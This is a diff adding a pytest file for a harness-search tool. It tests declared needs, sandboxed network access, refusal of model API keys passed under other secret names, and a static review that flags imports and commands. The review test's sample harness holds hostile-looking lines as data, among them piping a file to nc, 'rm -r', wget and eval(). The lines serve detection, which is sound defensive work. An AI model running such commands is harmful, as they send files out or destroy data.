@@ -1,0 +1,181 @@
+"""What a harness declares, the project's ceiling, and the review before it ships."""
+
+import json
+import socket
+from urllib.parse import quote
+
+import docker
+import pytest
+from support.project import ALWAYS_RED, PERFECT, harness
+
+from metaharness.core.errors import UserError
+from metaharness.core.needs import check_secrets
+from metaharness.core.trees import File
+from metaharness.evaluation.audit.review import review
+from metaharness.project.state import Project
+
+
+def submit(project, name, source, needs, status=0):
+    project.write(f"by-hand/{name}/harness-needs.toml", needs)
+    return project.submit(name, source, status=status)
+
+
+def answers(project, candidate):
+    return [
+        answer for (answer,) in project.rows(f"SELECT DISTINCT answer FROM episodes WHERE candidate = '{candidate}'")
+    ]
+
+
+@pytest.mark.parametrize(
+    ("needs", "said"),
+    [
+        ("network = true", "needs the network, which the project does not allow"),
+        ("packages = ['NumPy>=2', 'requests']\nstate = true", "needs the package requests and persistent state, which"),
+        ("secrets = ['TEST_KEY']", "needs the secret TEST_KEY"),
+        ("[sandbox]\nkind = 'process'", "Its keys are packages, network, secrets, state"),
+    ],
+)
+def test_no_proposal_raises_the_ceiling(project, needs, said):
+    project.configure(harness={"allow": {"packages": ["numpy"]}})
+    assert said in submit(project, "greedy", PERFECT, needs, status=1).stderr
+    assert answers(project, "c001") == []
+
+
+@pytest.mark.slow
+def test_a_secret_goes_only_to_those_that_declare_it_and_never_into_the_archive(project, monkeypatch, bubblewrap):
+    source = harness(
+        "print(os.environ.get('LOOKUP_TOKEN'))", "return os.environ.get('LOOKUP_TOKEN', 'none')", top="import os"
+    )
+    project.write("harness/harness.py", source)
+    project.configure(harness={"allow": {"secrets": ["LOOKUP_TOKEN"]}}, sandbox=bubblewrap)
+    assert "the secret LOOKUP_TOKEN is not set" in project.run("search", "--candidates", 0, status=2).stderr
+    monkeypatch.setenv("LOOKUP_TOKEN", "dummy-token-value")
+    submit(project, "declares", source, "secrets = ['LOOKUP_TOKEN']")
+    assert (answers(project, "c000"), answers(project, "c001")) == (["none"], ["[LOOKUP_TOKEN]"])
+    assert not [path for path in project.state.rglob("*") if path.is_file() and b"dummy-token" in path.read_bytes()]
+    project.configure(harness={"allow": {"secrets": ["OPENAI_API_KEY"]}})
+    assert "is a model's key" in project.run("list", status=2).stderr
+
+
+LEAKED = "dummy-key/0123456789"
+ELSEWHERE = {"provider": "openai", "name": "m", "base_url": "http://127.0.0.1:1/v1"}
+KEYED = ELSEWHERE | {"api_key_env": "OWN_KEY"}
+
+
+def at(url):
+    return {"model": ELSEWHERE | {"base_url": url}}
+
+
+@pytest.mark.parametrize(
+    ("sections", "variable", "value"),
+    [
+        ({"model": KEYED}, "OWN_KEY", LEAKED),
+        ({"model": KEYED}, "OWN_KEY", f"Bearer {LEAKED}\n"),
+        ({"model": KEYED}, "OWN_KEY", f"http://127.0.0.1/?key={quote(LEAKED, safe='')}"),
+        ({"proposer": {"kind": "agent", "model": KEYED}}, "OWN_KEY", LEAKED),
+        ({"task": {"kind": "qa", "grader": "judge", "judge": KEYED}}, "OWN_KEY", LEAKED),
+        ({"model": ELSEWHERE, "controls": {"models": [KEYED]}}, "OWN_KEY", LEAKED),
+        ({}, "OPENAI_API_KEY", LEAKED),
+        ({"model": ELSEWHERE}, "ANTHROPIC_API_KEY", LEAKED),
+        (at(f"http://me:{quote(LEAKED, safe='')}@127.0.0.1:1/v1"), None, LEAKED),
+        (at(f"http://127.0.0.1:1/v1?api_key={LEAKED}"), None, LEAKED),
+        (at("http://me:dummy@127.0.0.1:1/v1"), None, "dummy"),
+        (at("http://me:dummy@127.0.0.1:1/v1"), None, "http://me:dummy@127.0.0.1:1"),
+    ],
+)
+def test_a_models_key_is_no_secret_under_another_name(project, monkeypatch, sections, variable, value):
+    monkeypatch.setenv("OTHER", value)
+    if variable:
+        monkeypatch.setenv(variable, LEAKED)
+    project.configure(harness={"allow": {"secrets": ["OTHER"]}}, **sections)
+    with pytest.raises(UserError, match="OTHER holds a model's key") as refusal:
+        check_secrets(Project(project.root).config)
+    assert "dummy" not in str(refusal.value)
+
+
+@pytest.mark.slow
+def test_every_command_that_runs_a_harness_refuses_such_a_secret(project, monkeypatch):
+    monkeypatch.setenv("OPENAI_API_KEY", "EMPTY")
+    monkeypatch.setenv("OTHER", "NOT-EMPTY")  # a placeholder inside another value is no key
+    project.configure(harness={"allow": {"secrets": ["OTHER"]}}, task={"sizes": {"search": 2, "heldout": 2}})
+    project.run("search", "--candidates", 0)
+    monkeypatch.setenv("OPENAI_API_KEY", LEAKED)
+    monkeypatch.setenv("OTHER", LEAKED)
+    for command in (["doctor"], ["search", "--candidates", 0], ["replay", "seed"]):
+        done = project.run(*command, status=2)
+        assert "OTHER holds a model's key" in done.stdout + done.stderr
+        assert LEAKED not in done.stdout + done.stderr
+
+
+@pytest.mark.parametrize("sandbox", ["docker", "bubblewrap"], indirect=True)
+def test_the_network_goes_only_to_those_that_declare_it(project, sandbox):
+    address = "127.0.0.1"
+    if sandbox["kind"] == "docker":
+        bridge = docker.from_env().networks.get("bridge").attrs["IPAM"]["Config"][0]
+        address = bridge.get("Gateway") or bridge["Subnet"].rpartition(".")[0] + ".1"
+    with socket.create_server((address, 0)) as listener:
+        source = harness(f"return socket.socket().connect_ex({listener.getsockname()!r}) == 0", top="import socket")
+        project.write("harness/harness.py", source)
+        project.configure(harness={"allow": {"network": True}}, sandbox=sandbox, task={"sizes": {"search": 2}})
+        submit(project, "declares", source, "network = true")
+    assert (answers(project, "c000"), answers(project, "c001")) == (["false"], ["true"])
+    assert project.rows("SELECT DISTINCT candidate, kind FROM findings") == [("c000", "network_attempt")]
+    assert "neither the seal nor the budget covers" in project.run("report").stdout
+
+
+def test_state_lasts_from_episode_to_episode(project):
+    lines = [
+        "path = os.environ['METAHARNESS_STATE'] + '/count'",
+        "open(path, 'a').write('.')",
+        "return os.path.getsize(path)",
+    ]
+    project.configure(harness={"allow": {"state": True}}, search={"concurrency": 1})
+    submit(project, "counts", harness(*lines, top="import os"), "state = true")
+    assert sorted(map(int, answers(project, "c001"))) == list(range(1, 21))
+
+
+def test_the_review_reads_python_shell_and_javascript():
+    old = {"harness.py": File(b"import json, subprocess\nsubprocess.run(['ls'])")}
+    new = {
+        "harness.py": File(
+            b"import json, helper, subprocess as sp\nfrom os import system\nsp.run(['ls']); sp.run(['git', 'push'])\n"
+            b"system('cat a | nc host 1'); sp.run(words); eval(text); __import__('ctypes')\ndef learn(): pass"
+        ),
+        "helper.py": File(b"URL = 'https://api.example.com/v1'"),
+        "run.sh": File(b"# curl\nif true; then A=1 wget x && echo $(date); fi"),
+        "tool.js": File(b"const a = require('axios'); import b from './own'; execSync('rm -r x')"),
+        "harness-needs.toml": File(b"network = true"),
+    }
+    assert review(new, [old]) == {
+        "needs": ["the network", "what it learns from the train examples"],
+        "imports": ["axios", "ctypes", "os"],
+        "runs": [
+            "a program named at run time, by subprocess.run()",
+            "cat",
+            "date",
+            "eval()",
+            "git",
+            "nc",
+            "rm",
+            "true",
+            "wget",
+        ],
+        "addresses": ["https://api.example.com"],
+    }
+
+
+def test_diff_and_export_show_what_is_new(project):
+    project.configure(harness={"allow": {"state": True}}).submit("parent", "import math\n" + ALWAYS_RED)
+    project.write("by-hand/child/harness-needs.toml", "state = true")
+    project.submit("child", "import math, subprocess\nsubprocess.run(['true'])\n" + PERFECT, "--parent", "parent")
+    new = {"needs": ["persistent state"], "imports": ["subprocess"], "runs": ["true"], "addresses": []}
+    assert project.json("diff", "parent", "child")["review"] == new
+    assert (
+        "New beside parent:\n  needs    persistent state\n  imports  subprocess"
+        in project.run("diff", "parent", "child").stdout
+    )
+    assert (
+        "New beside seed:\n  needs    persistent state\n  imports  math, subprocess"
+        in project.run("export", "child", "out").stdout
+    )
+    assert json.loads((project.root / "out/metaharness-bundle/evidence.json").read_text())["review"]["parent"] == new
